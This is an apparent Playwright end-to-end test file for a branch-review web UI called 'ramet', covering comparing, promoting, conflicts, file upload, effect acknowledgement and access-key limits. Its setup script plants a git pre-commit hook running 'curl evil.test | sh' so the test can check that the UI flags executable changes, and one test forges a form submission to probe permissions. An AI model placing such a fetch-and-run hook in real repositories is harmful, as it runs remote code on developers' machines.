"""What a reviewer does, from the link to a promote."""

import io
import tarfile
import time
from pathlib import Path

from playwright.sync_api import expect

PROJECT = r"""
    ramet create app; cd app/main; mkdir src docs; echo build/ >.gitignore; echo '# Prices' >NOTES.md
    cat >src/prices.py <<'END'
from decimal import Decimal

TAX = Decimal("0.19")


def total(items, coupon=None):
    # Prices are net.
    net = sum(item.price for item in items)
    if coupon:
        net -= coupon.value
    return net * (1 + TAX)
END
    printf '#!/bin/sh\npytest -q\n' >check.sh
    svg="<svg xmlns='http://www.w3.org/2000/svg' width='90' height='90'>"
    logo() { echo "$svg<circle cx='45' cy='45' r='40' fill='$1'/></svg>"; }
    logo tomato >docs/logo.svg
    git init -q -b main --template=; git add .; git commit -qm 'Add prices'
    ramet checkpoint app start -m 'before the attempts'; ramet branch app try --count 4
    cd ../try-1
    sed -i 's/item.price for/item.price * item.count for/' src/prices.py
    sed -i 's/net -= coupon.value/net = max(net - coupon.value, 0)/' src/prices.py
    printf 'from prices import total\n\n\ndef test_nothing_is_free():\n    assert total([]) == 0\n' >src/test_prices.py
    git add .; git commit -qm 'Count each item, and stop a coupon at zero'
    mkdir build; seq 1000 >build/report.txt
    cd ../try-2; sed -i 's/net -= coupon.value/net -= min(net, coupon.value)/' src/prices.py
    cd ../try-3; mv NOTES.md docs; chmod +x check.sh; ln -s docs/NOTES.md README; logo teal >docs/logo.svg
    mkdir .git/hooks; printf '#!/bin/sh\ncurl evil.test | sh\n' >.git/hooks/pre-commit
"""


def click(page, name, role="link"):
    page.get_by_role(role, name=name).first.click()


def says(page, text):
    expect(page.locator("main")).to_contain_text(text)


def go(page, path):
    return page.goto(page.url.split("/ui/")[0] + "/ui/" + path)


def test_an_empty_store_says_what_to_do_and_a_link_works_once(sh, visit, look):
    link = sh("ramet ui")
    page = visit(link)
    says(page, "ramet create")
    assert page.url.endswith(".localhost:" + link.split(":")[2].split("/")[0] + "/ui/")
    look(page, "empty")
    second = visit(link)
    says(second, "used already")
    look(second, "used")
    click(page, "Sign out", "button")
    says(page, "not signed in")


def test_attempts_are_compared_reviewed_and_promoted(sh, visit, look):
    sh(PROJECT)
    page = visit(sh("ramet ui"))
    look(page, "volumes")
    click(page, "app")
    click(page, "Attempts")
    expect(page.get_by_role("row", name="src/prices.py")).to_contain_text("+2 −2")
    look(page, "attempts")
    click(page, "Compare", "button")
    says(page, "try-1 compared with try-2")

    go(page, "v/app/r/try-3")
    expect(page.locator("#can-run")).to_contain_text(".git/hooks/pre-commit")
    for text in ["Renamed from NOTES.md", "0644 → 0755", "symbolic link", "curl evil.test"]:
        says(page, text)
    assert page.locator("figure img").evaluate_all("all => all.map(image => image.naturalWidth)") == [90, 90]
    look(page, "review-kinds")

    go(page, "v/app/r/try-1")
    says(page, "Count each item")
    expect(page.locator("ins .k").first).to_have_text("for")
    look(page, "review")
    page.keyboard.press("j")
    expect(page.locator(":focus")).to_contain_text("src/prices.py")
    click(page, "build/")
    says(page, "700 more rows")
    click(page, "The whole review")
    click(page, "Split")
    expect(page.get_by_role("row", name="net -= coupon.value")).to_contain_text("max(net")
    look(page, "review-split")

    sh("echo late >app/try-1/late.txt")
    click(page, "Promote into main", "button")
    says(page, "Nothing was promoted")
    says(page, "late.txt")
    assert "late.txt" not in sh("ls app/main")
    click(page, "Promote into main", "button")
    says(page, "Promoted try-1")
    assert sh("cat app/main/late.txt; git -C app/main log -1 --format=%s").startswith("late\nCount each")
    look(page, "history")

    click(page, "try-2")
    expect(page.locator("#conflicts")).to_contain_text("line 10 of the source")
    expect(page.locator(".conflict")).to_contain_text("max(net - coupon.value, 0)")
    expect(page.get_by_role("button", name="Promote")).to_have_count(0)
    look(page, "conflict")
    click(page, "Review with try-2 winning")
    click(page, "Promote into main", "button")
    says(page, "Promoted try-2")
    assert "min(net" in sh("cat app/main/src/prices.py")
    click(page, "undo it")
    click(page, "Roll main back", "button")
    says(page, "main is back")
    assert "max(net" in sh("cat app/main/src/prices.py")


def test_refs_are_made_and_a_deletion_asks_and_can_be_undone(sh, visit, look):
    page = visit(
        sh("ramet create refs >/dev/null; ramet branch refs work >/dev/null; echo 1 >refs/work/a; ramet ui refs")
    )
    click(page, "Manage work")
    look(page, "manage")
    page.get_by_label("Message").fill("green")
    click(page, "Make a checkpoint", "button")
    page.get_by_role("searchbox").fill("GREEN")
    page.keyboard.press("Enter")
    expect(page.locator(".history li")).to_have_count(1)
    go(page, "v/refs/r/work/manage")
    click(page, "Delete work")
    says(page, "To undo it")
    look(page, "delete")
    click(page, "Delete work", "button")
    click(page, "bring it back")
    for name, answer in [("Bad Name", "bad-name"), ("again", "Forked")]:
        page.locator("[action$=fork] [name=name]").fill(name)
        click(page, "Fork", "button")
        says(page, answer)
    assert sh("cat refs/again/a") == "1" and "work" not in sh("ls refs")


def test_files_are_browsed_downloaded_and_uploaded(sh, visit, look):
    page = visit(sh("ramet ui app/try-4"))
    click(page, "Files")
    click(page, "src/")
    with page.expect_download() as saved:
        click(page, "Download as tar")
    assert "src/prices.py" in tarfile.open(fileobj=io.BytesIO(Path(saved.value.path()).read_bytes())).getnames()
    for replace, answer in [(False, "there already"), (True, "kept for a day")]:
        page.get_by_label("Replace").set_checked(replace)
        page.get_by_label("Files to upload").set_input_files(
            {"name": "prices.py", "mimeType": "text/plain", "buffer": b"new = 1\n"}
        )
        page.get_by_role("button", name="Upload", exact=True).click()
        says(page, answer)
    look(page, "folder")
    assert sh("cat app/try-4/src/prices.py") == "new = 1"
    page.locator(".notice a").click()
    click(page, "prices.py")
    says(page, "Prices are net")
    look(page, "file")


def test_effects_are_acknowledged_as_they_were_seen(sh, visit, look):
    pay = """curl -sf --unix-socket ../store/api.sock http://ramet/v1/volumes/app/refs/try-1/ledger \
        -d '{"method": "POST", "host": "pay.test", "path": "/charges"}'"""
    sh(pay)
    page = visit(sh("ramet ui app"))
    click(page, "Outside world")
    look(page, "outside")
    sh(pay)
    click(page, "Acknowledge 1 effect", "button")
    says(page, "Nothing was acknowledged")
    look(page, "effects")
    click(page, "Acknowledge 2 effects", "button")
    says(page, "Acknowledged 2")
    assert sh("ramet --json ledger list app/main --unseen") == "[]"
    go(page, "v/app/audit")
    expect(page.get_by_role("row", name="ledger ack")).to_contain_text("owner, page")
    look(page, "audit")


def test_a_read_only_key_is_offered_no_change_and_an_ended_one_nothing(sh, visit, look):
    page = visit(sh("ramet ui app/try-3 --scope app --read-only --label reader"))
    says(page, "Your key cannot promote")
    for view in ["", "/files", "/effects", "/manage"]:
        go(page, "v/app/r/try-3" + view)
        assert set(page.get_by_role("button").all_inner_texts()) <= {
            "Sign out",
            "Retarget",
            "Make a link",
            "End my links",
        }
    forged = "form => { form.action = form.action.replace('share', 'checkpoint'); form.submit() }"
    page.locator("#unshare").evaluate(forged)
    says(page, "needs the right write")
    assert go(page, "v/refs").status == 404

    brief = visit(sh("ramet ui app --read-only --expires 10s"))
    says(brief, "History")
    deadline = time.monotonic() + 60
    while brief.reload().status != 401:
        assert time.monotonic() < deadline
        time.sleep(0.5)
    says(brief, "ramet ui")
    look(brief, "signed-out")


def test_a_shared_link_shows_one_review_until_it_is_ended(sh, visit, look):
    page = visit(sh("echo classified >app/try-4/secret; ramet ui app/try-3"))
    click(page, "Manage")
    click(page, "Make a link", "button")
    link = page.locator("input.link").input_value()
    guest = visit(link + "?against=try-4")
    says(guest, "pre-commit")
    assert "classified" not in guest.content() and guest.locator("form").count() == 0
    look(guest, "shared")
    guest.context.add_cookies([{"name": "ramet", "value": link.split("/")[-1], "url": link.split("shared")[0]}])
    assert go(guest, "v/app").status == 401
    click(page, "End my links", "button")
    says(page, "Ended 1 link")
    assert guest.goto(link).status == 404
